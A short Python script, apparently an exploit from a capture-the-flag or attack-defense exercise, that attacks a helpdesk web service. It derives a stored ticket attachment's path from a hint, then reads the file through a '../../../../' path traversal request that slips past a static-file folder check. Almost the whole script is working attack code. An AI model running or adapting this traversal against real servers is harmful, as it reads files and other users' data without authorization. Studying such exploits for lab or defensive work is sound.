"""A static file's path is compared with its folder before the dots in it are resolved."""

import hashlib
import json
import sys

from helpdesk import User

told = json.load(sys.stdin)
ticket, name = (hashlib.sha1(part.encode()).hexdigest() for part in told["hint"].split()[1:])
stored = f"var/lib/app/env/files/attachments/ticket/{ticket[:3]}/{ticket}/{name}.log"
print(User(told["host"], told["port"]).get(f"/chrome/common/../../../../{stored}").text)
